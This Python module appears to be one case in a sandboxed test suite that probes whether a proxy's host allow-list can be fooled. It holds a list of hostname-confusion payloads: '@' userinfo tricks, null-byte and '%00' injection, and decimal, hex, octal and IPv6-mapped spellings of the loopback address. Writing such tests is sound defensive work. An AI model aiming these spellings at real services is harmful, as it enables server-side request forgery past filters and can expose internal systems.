"""Spell a forbidden host so that it passes for an allowed one.

category: allow-list
judge: listener
needs: proxy
closed by: network
"""

import arena


def attack():
    allowed, ours = "allowed.chaos.test", f"{arena.NONCE}.chaos.test"
    names = [
        f"{arena.NONCE}-{allowed}",
        f"{arena.NONCE}.{allowed}",
        f"{allowed}.{ours}",
        f"{allowed}@{ours}",
        f"{allowed}:80@{ours}",
        f"{ours}#@{allowed}",
        f"{ours}\0.{allowed}",
        f"{ours}%00.{allowed}",
        f"{ours.upper()}.",
        "2130706433",
        "0x7f.1",
        "0177.0.0.1",
        "[::ffff:127.0.0.1]",
        "localhost",
    ]
    return arena.fetch_each(names, arena.SETTINGS["port"])
